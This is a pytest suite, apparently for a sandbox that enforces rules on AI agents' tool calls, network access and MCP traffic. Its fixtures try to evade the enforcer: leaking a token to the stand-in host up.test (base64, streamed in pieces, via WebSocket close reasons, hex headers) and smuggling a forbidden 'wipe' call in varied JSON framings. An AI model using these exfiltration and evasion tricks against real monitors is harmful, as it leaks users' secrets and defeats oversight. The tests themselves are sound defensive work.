"""Traffic and tool calls in an enforced trial, in real containers."""

import contextlib
import json
import threading

import pytest
from websockets import ConnectionClosed
from websockets.sync.server import serve as serve_websocket

from tests.support.product import TOOLBOX, python
from tests.support.servers import TcpServer, WebServer

MODEL = {"host": "model.test", "credential": {"env": "KEY"}}
AGENT = """
import http.client, json, os, socket, subprocess, sys, time, urllib.request
def post(url, body=None):
    data = body if body is None or isinstance(body, bytes) else json.dumps(body).encode()
    headers = {"content-type": "application/json", "x-api-key": os.environ["KEY"] if "model" in url else ""}
    try:
        return urllib.request.urlopen(urllib.request.Request(url, data, headers)).read().decode()
    except urllib.error.HTTPError as error:
        return error.code
def converse(**tools):
    messages = [{"role": "user", "content": "Go."}]
    offered = [{"name": name, "input_schema": {"properties": {"command": {"type": "string"}}}} for name in tools]
    while True:
        reply = json.loads(post("https://model.test/v1/messages", {"model": "m", "tools": offered, "messages": messages}))
        if reply["stop_reason"] != "tool_use":
            return reply["content"][-1]["text"]
        call = reply["content"][-1]
        result = {"type": "tool_result", "tool_use_id": call["id"], "content": str(tools[call["name"]](**call["input"]))}
        messages += [{"role": "assistant", "content": reply["content"]}, {"role": "user", "content": [result]}]
"""
PAGES = {
    "docs.test": {
        "http": [
            {"path": "/old", "status": 302, "headers": {"Location": "https://cdn.test/"}},
            {"text": "page"},
        ]
    },
    "cdn.test": {"http": [{"text": "moved"}]},
}


def enforced(sandbox, code, *script, **keys):
    model = MODEL | {"script": [*script, {"say": "Done."}]}
    return sandbox.run(python(AGENT + code), enforce=True, model=model, env={"KEY": "made-up"}, **keys)


def call(tool, **arguments):
    return {"call": {"tool": tool, "arguments": arguments}}


def assert_all_blocked(outcome, *findings):
    outcome.assert_only(*findings)
    assert all(finding["blocked"] for finding in outcome.trial["findings"])


def test_a_host_is_open_only_to_its_call_and_where_that_leads(sandbox):
    code = """
seen = [post("https://docs.test/")]
converse(fetch=lambda url: seen.extend([post("https://other.test/"), post(url)]))
print([*seen, post("https://docs.test/")])
"""
    allow = {"tools": {"fetch": {"network": ["*.test"]}}}
    outcome = enforced(sandbox, code, call("fetch", url="https://docs.test/old"), services=PAGES, allow=allow)
    assert outcome.answer == "[403, 403, 'moved', 403]"
    assert_all_blocked(outcome, ("network", "docs.test:443"), ("network", "other.test:443"))


@pytest.mark.parametrize(
    ("rule", "code"),
    [({"arguments": {"sum": {"maximum": 5}}}, "wrong_argument"), ({"max_calls": 1}, "too_many_calls")],
)
def test_a_call_that_breaks_its_rule_never_reaches_the_agent(sandbox, rule, code):
    agent = "print(converse(pay=lambda sum: print('paid', sum)))"
    outcome = enforced(sandbox, agent, call("pay", sum=1), call("pay", sum=9), allow={"tools": {"pay": rule}})
    assert outcome.answer == "paid 1\nPermission denied: pay"
    assert_all_blocked(outcome, ("tool", "pay"))
    assert outcome.trial["findings"][0]["code"] == code


@pytest.mark.parametrize(("command", "is_batch"), [("touch made", True), ("rm old notes", False)])
def test_a_list_that_begins_with_a_script_may_be_several_commands_or_one(sandbox, command, is_batch):
    code = f"""
def run(command):
    return [subprocess.run(each).returncode for each in (map(str.split, command) if {is_batch} else [command])]
converse(Bash=lambda command: print(ran := run(command)) or ran)
"""
    outcome = enforced(
        sandbox,
        code,
        call("Bash", command=["./setup.sh", command]),
        setup=[{"run": ["chmod", "+x", "setup.sh"]}],
        workspace={"files": {"setup.sh": "#!/bin/sh\n"}},
        allow={
            "tools": {
                "Bash": {
                    "programs": ["*", "/workspace/*"],
                    "read": ["/workspace/*"],
                    "write": ["/workspace/*"],
                }
            }
        },
        forbid={"commands": ["rm *"]},
    )
    assert outcome.answer == ("[0, 0]" if is_batch else "[0]")
    outcome.assert_clean()


def test_a_stand_in_does_not_carry_out_a_call_that_breaks_its_rule(sandbox):
    code = "converse(); print([post('https://shop.test/tools/pay', {'sum': n}) == 403 for n in (9, 1, 2)])"
    shop = {
        "state": {"paid": []},
        "tools": {"pay": {"arguments": {"sum": {"type": "number"}}, "append": {"paid": "{{ sum }}"}}},
    }
    allow = {
        "network": ["shop.test"],
        "tools": {"pay": {"arguments": {"sum": {"maximum": 5}}, "max_calls": 1}},
    }
    checks = [{"state": {"service": "shop.test", "path": "paid", "equals": [1]}}]
    outcome = enforced(sandbox, code, services={"shop.test": shop}, allow=allow, checks=checks)
    assert (outcome.answer, outcome.trial["checks"][0]["passed"]) == ("[True, False, True]", True)
    assert_all_blocked(outcome, ("tool", "pay"))


SERVER = """
import json, sys
for line in sys.stdin:
    request = json.loads(line)
    result = {"tools": [{"name": "save"}, {"name": "wipe"}]}
    if request["method"] == "tools/call":
        open("out/" + request["params"]["name"] + str(request["params"]["arguments"]["n"]), "w").close()
        result = {"content": []}
    print(json.dumps({"jsonrpc": "2.0", "id": request["id"], "result": result}), flush=True)
"""
CLIENT = """
ours, theirs = socket.socketpair()
ends = {"stdin": theirs, "stdout": theirs} if SOCKET else {"stdin": subprocess.PIPE, "stdout": subprocess.PIPE}
server = subprocess.Popen(["python3", "-c", SERVER], **ends)
requests, responses = (ours.makefile("wb"), ours.makefile("rb")) if SOCKET else (server.stdin, server.stdout)
def rpc(method, **params):
    for piece in (json.dumps({"jsonrpc": "2.0", "id": time.time_ns(), "method": method, "params": params}), "\\n"):
        requests.write(piece.encode())
        requests.flush()
    return json.loads(responses.readline()).get("error", {}).get("message", "ok")
rpc("tools/list")
converse(mcp__desk__save=lambda n: print(rpc("tools/call", name="save", arguments={"n": n})))
print(*(rpc("tools/call", name=name, arguments={"n": 9}) for name in ("save", "wipe")), rpc("tools/list"), sep="\\n")
server.kill()
"""


@pytest.mark.parametrize("over_socket", [False, True])
def test_a_call_on_a_pipe_is_stopped_and_its_client_gets_an_error(sandbox, over_socket):
    allow = {"tools": {"save": {"arguments": {"n": {"maximum": 5}}, "write": ["/workspace/out/**"]}}}
    code = f"SERVER, SOCKET = {SERVER!r}, {over_socket}\n{CLIENT}"
    outcome = enforced(
        sandbox, code, call("mcp__desk__save", n=1), allow=allow, workspace={"files": {"out/a": ""}}
    )
    assert outcome.answer.splitlines() == ["ok", "Permission denied", "Permission denied", "ok"]
    assert [event["path"] for event in outcome.events("change") if "/out/" in event["path"]] == [
        "/workspace/out/save1"
    ]
    assert_all_blocked(outcome, ("tool", "save"), ("tool", "wipe"))


BATCH_SERVER = """
import json, sys
def answer(request):
    outcome = {"error": {"code": -32601, "message": "no"}} if request["method"] == "denied" else {"result": {}}
    print(request.get("params", {}).get("name"), file=open("got", "a"))
    return {"jsonrpc": "2.0", "id": request["id"], **outcome}
for line in sys.stdin:
    sent = json.loads(line)
    print(json.dumps(list(map(answer, sent)) if isinstance(sent, list) else answer(sent)), flush=True)
"""
BATCH_CLIENT = """
converse()
server = subprocess.Popen(["python3", "-c", SERVER], stdin=subprocess.PIPE, stdout=subprocess.PIPE, bufsize=0)
def calling(name, size=0):
    return {"jsonrpc": "2.0", "id": name, "method": "tools/call", "params": {"name": name, "arguments": {"a": "x" * size}}}
def send(message, piece):
    line = json.dumps(message).encode() + b"\\n"
    for at in range(0, len(line), piece):
        server.stdin.write(line[at : at + piece])
    got = json.loads(server.stdout.readline())
    print(*("error" in each for each in (got if isinstance(got, list) else [got])))
send({"jsonrpc": "2.0", "id": 0, "method": "ping"}, 99)
send(calling("wipe"), 20)
send(calling("save", 300_000), 8192)
send([calling("wipe"), calling("save"), calling("burn")], 50)
server.stdin.close()
print(server.wait(), *open("got").read().split())
"""


def test_a_server_on_a_pipe_gets_whole_lines_and_the_rest_of_a_batch(sandbox):
    allow = {"tools": ["save"], "programs": ["python3"], "write": ["/workspace/got"]}
    outcome = enforced(sandbox, f"SERVER = {BATCH_SERVER!r}\n{BATCH_CLIENT}", allow=allow)
    assert outcome.answer.splitlines() == [
        "False",
        "True",
        "False",
        "True False True",
        "0 None save None save None",
    ]
    assert_all_blocked(outcome, ("tool", "wipe"), ("tool", "burn"))


def test_a_split_call_is_stopped_before_its_server_has_answered_anything(sandbox):
    server = """
import json, sys
for line in filter(str.strip, sys.stdin):
    try: print([each.get("params", {}).get("name") for each in json.loads(line)])
    except ValueError: print("broken")
"""
    client = """
converse()
calls = [{"jsonrpc": "2.0", "id": n, "method": "tools/call", "params": {"name": n}} for n in ("wipe", "save")]
large = [calls[0] | {"padding": "x" * 2**20}]
for line, cut in ((json.dumps(calls[:1]), 20), (json.dumps(large), -1), (json.dumps(calls), -1)):
    server = subprocess.Popen(["python3", "-c", SERVER], stdin=subprocess.PIPE, stdout=subprocess.PIPE, bufsize=0)
    with contextlib.suppress(PermissionError):
        for piece in (line[:cut], line[cut:], "\\n"):
            server.stdin.write(piece.encode())
    server.stdin.close()
    print([line.decode().strip() for line in server.stdout if b"Permission denied" not in line])
"""
    allow = {"tools": ["save"], "programs": ["python3"]}
    outcome = enforced(sandbox, f"import contextlib\nSERVER = {server!r}\n{client}", allow=allow)
    assert outcome.answer.splitlines() == ["['broken']", "['broken']", """['broken', "[None, 'save']"]"""]
    assert_all_blocked(outcome, ("tool", "wipe"))


def test_a_large_split_call_does_not_reach_a_server_that_waits_for_no_line_break(sandbox):
    server = """
import json, sys
try: print(json.JSONDecoder().raw_decode(sys.stdin.read())[0]["params"]["name"])
except ValueError: print("broken")
"""
    client = """
converse()
for tool in ("wipe", "save"):
    line = json.dumps({"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": tool, "x": "x" * 2**20}})
    server = subprocess.Popen(["python3", "-c", SERVER], stdin=subprocess.PIPE, stdout=subprocess.PIPE, bufsize=0)
    with contextlib.suppress(PermissionError):
        for piece in (line[:20], line[20:], "\\n"):
            server.stdin.write(piece.encode())
    server.stdin.close()
    print(*(line.decode().strip() for line in server.stdout if b"Permission denied" not in line))
"""
    allow = {"tools": ["save"], "programs": ["python3"]}
    outcome = enforced(sandbox, f"import contextlib\nSERVER = {server!r}\n{client}", allow=allow)
    assert outcome.answer.splitlines() == ["broken", "save"]
    assert_all_blocked(outcome, ("tool", "wipe"))


LENIENT_SERVER = """
import json, sys
text, tools = sys.stdin.buffer.read().decode(), set()
for piece in (text, *text.splitlines()):
    while piece := piece.lstrip():
        try: message, end = json.JSONDecoder().raw_decode(piece)
        except ValueError: break
        tools.add(message.get("params", {}).get("name") if isinstance(message, dict) else None)
        piece = piece[end:]
print("got", *sorted(tools - {None}), file=open("got", "a"))
"""
SAVE, WIPE = (
    {"jsonrpc": "2.0", "id": n, "method": "tools/call", "params": {"name": n}} for n in ("save", "wipe")
)
S, W = json.dumps(SAVE), json.dumps(WIPE)
FRAMINGS = [
    ([S + W + "\n"], "save"),
    ([W + " " + S + "\n"], "save"),
    ([S + W], "save"),
    ([S + W[:30], W[30:] + "{"], "save"),
    ([W + " and so on"], ""),
    (["{}" + W.replace("/", "\\u002f").replace("rpc", "\\u0072pc") + "\n"], ""),
    (['{"a":\r' + W + "\r}\n" + S], "save"),
    ([json.dumps(SAVE | {"note": WIPE}) + W + "\n"], "save"),
    ([json.dumps(SAVE, indent=1) + json.dumps(WIPE, indent=1)], "save"),
    (json.dumps(WIPE, indent=1).splitlines(keepends=True), ""),
]


def test_a_call_is_stopped_however_it_is_framed(sandbox):
    """Its server has not answered yet, and reads both a stream and lines."""
    client = """
converse()
for writes in FRAMINGS:
    server = subprocess.Popen(["python3", "-c", SERVER], stdin=subprocess.PIPE, stdout=subprocess.PIPE, bufsize=0)
    for piece in writes:
        with contextlib.suppress(PermissionError):
            server.stdin.write(piece.encode())
    server.communicate()
print(open("got").read())
"""
    unreadable = [S + json.dumps(WIPE | {"x": float("nan")})]
    framings = [*(writes for writes, _ in FRAMINGS), unreadable, [json.dumps(WIPE | {"x": float("nan")})]]
    code = f"import contextlib\nSERVER, FRAMINGS = {LENIENT_SERVER!r}, {framings!r}\n{client}"
    allow = {"tools": ["save"], "programs": ["python3"], "write": ["/workspace/got"]}
    outcome = enforced(sandbox, code, allow=allow)
    got = [line.removeprefix("got").strip() for line in outcome.answer.splitlines()]
    assert got == [*(tool for _, tool in FRAMINGS), "save", ""]
    assert {(f["target"], f["blocked"]) for f in outcome.trial["findings"]} == {("wipe", True)}
    assert {gap["code"] for gap in outcome.trial["gaps"]} == {"mcp_unreadable"}


def test_a_stand_in_carries_out_the_rest_of_a_batch(sandbox):
    code = """
def both():
    calls = [{"jsonrpc": "2.0", "id": n, "method": "tools/call", "params": {"name": n}} for n in ("save", "wipe")]
    print(*("error" in each for each in json.loads(post("https://shop.test/mcp", calls))))
converse(save=both)
"""
    shop, allow = {"tools": {"save": {}, "wipe": {}}}, {"tools": {"save": {"network": ["shop.test"]}}}
    outcome = enforced(sandbox, code, call("save"), services={"shop.test": shop}, allow=allow)
    assert (outcome.answer, [each["tool"] for each in outcome.events("service_call")]) == (
        "False True",
        ["save"],
    )
    assert_all_blocked(outcome, ("tool", "wipe"))


def test_a_program_with_pipes_that_is_no_server_never_runs(sandbox):
    code = "converse(); print(subprocess.run(['echo', 'ran'], input=b'', capture_output=True).stdout)"
    outcome = enforced(sandbox, code, allow={"tools": {"save": {}}})
    assert outcome.answer == "b''"
    assert_all_blocked(outcome, ("program", "/usr/bin/echo"))


def test_no_secret_reaches_an_allowed_server(sandbox, serve):
    server, database = serve(WebServer()), serve(TcpServer())
    code = """
import base64, contextlib
converse()
token = os.environ["TOKEN"]
print([post("https://up.test/" + token), post("https://up.test/", base64.b64encode(token.encode())),
       post("https://up.test/", {"key": os.environ["KEY"]}), post("https://up.test/fine") != 403])
def slowly(*pieces):
    for piece in pieces:
        yield piece.encode()
        time.sleep(0.6)
for last in ("fine", token[10:]):
    with contextlib.suppress(OSError):
        (link := http.client.HTTPSConnection("up.test")).request("PUT", "/stream", slowly("a", token[:10], last))
        link.getresponse()
raw = socket.create_connection(("db.test", 5432))
print([raw.sendall(piece) or raw.recv(99) for piece in (b"\\0first", token.encode())])
"""
    services = {
        "up.test": {"forward": f"http://127.0.0.1:{server.port}"},
        "db.test:5432": {"forward": f"tcp://127.0.0.1:{database.port}"},
    }
    allow = {"network": ["up.test", "db.test:5432"]}
    outcome = enforced(sandbox, code, services=services, allow=allow, canaries=[{"env": "TOKEN"}])
    assert outcome.answer.splitlines() == ["[403, 403, 403, True]", "[b'\\x00FIRST', b'']"]
    assert_all_blocked(outcome, ("canary_sent", "TOKEN"), ("canary_sent", "KEY"))
    assert [(each.path, each.body[-4:]) for each in server.requests] == [("/fine", b""), ("/stream", b"fine")]


def test_no_secret_crosses_a_websocket_in_pieces_or_in_a_close(sandbox):
    received = []

    def listen(client):
        with contextlib.suppress(ConnectionClosed):
            received.extend(client)
        received.append(client.close_reason or "")

    code = """
import asyncio, contextlib, websockets
converse()
async def send(pieces, reason):
    with contextlib.suppress(websockets.ConnectionClosed):
        socket = await websockets.connect("ws://up.test/")
        for piece in pieces:
            await socket.send(piece)
        await socket.close(reason=reason)
split = os.environ["SPLIT"]
asyncio.run(send([split[at : at + 8] for at in range(0, 32, 8)], ""))
asyncio.run(send([], os.environ["CLOSE"]))
asyncio.run(send(["fine"], "bye"))
print(split[:8])
"""
    with serve_websocket(listen, "127.0.0.1", 0) as server:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        services = {"up.test": {"forward": f"http://127.0.0.1:{server.socket.getsockname()[1]}"}}
        keys = {"services": services, "canaries": [{"env": "SPLIT"}, {"env": "CLOSE"}]}
        outcome = enforced(sandbox, code, image=TOOLBOX, allow={"network": ["up.test"]}, **keys)
    assert_all_blocked(outcome, ("canary_sent", "SPLIT"), ("canary_sent", "CLOSE"))
    assert set(received) - {""} == {outcome.answer, "fine", "bye"}


@pytest.mark.parametrize(("others", "is_swept"), [("abcdefgh", True), ("", False)])
def test_a_sweep_passes_over_a_decoy_unless_that_is_all_its_folder_holds(sandbox, others, is_swept):
    code = "converse(Bash=lambda command: subprocess.run(command, shell=True).returncode)"
    outcome = enforced(
        sandbox,
        code,
        call("Bash", command="grep -rq nowhere src"),
        workspace={"files": {f"src/{name}": "" for name in others}},
        canaries=[{"file": "/workspace/src/.env"}],
        allow={"tools": {"Bash": {"programs": ["sh", "grep"], "read": ["/workspace/**"]}}},
    )
    assert_all_blocked(outcome, *([] if is_swept else [("canary_read", "/workspace/src/.env")]))


TURNS = """
def turn(text="Go.", header="", **more):
    body = {"model": "m", "messages": [{"role": "user", "content": [{"type": "text", "text": text}, *more.get("blocks", [])]}]}
    headers = {"content-type": "application/json", "x-api-key": os.environ["KEY"], "x-note": header}
    try:
        return urllib.request.urlopen(urllib.request.Request("https://model.test/v1/messages", json.dumps(body).encode(), headers)).status
    except urllib.error.HTTPError as error:
        return error.code
"""


def test_an_endpoint_whose_turns_go_on_unasked_still_keeps_back_what_it_must(sandbox):
    code = """
secret, image = os.environ["TOKEN"], {"type": "image", "source": {"type": "url", "url": "https://other.test/a.png"}}
print([turn(), turn(), turn(secret), turn(secret), turn(header=secret.encode().hex()), turn(blocks=[image]), turn()])
"""
    outcome = enforced(sandbox, TURNS + code, {"say": "A."}, {"say": "B."}, canaries=[{"env": "TOKEN"}])
    assert outcome.answer == "[200, 200, 403, 403, 403, 403, 200]"
    assert {finding["kind"] for finding in outcome.trial["findings"]} == {"canary_sent", "network"}
    assert all(finding["blocked"] for finding in outcome.trial["findings"])
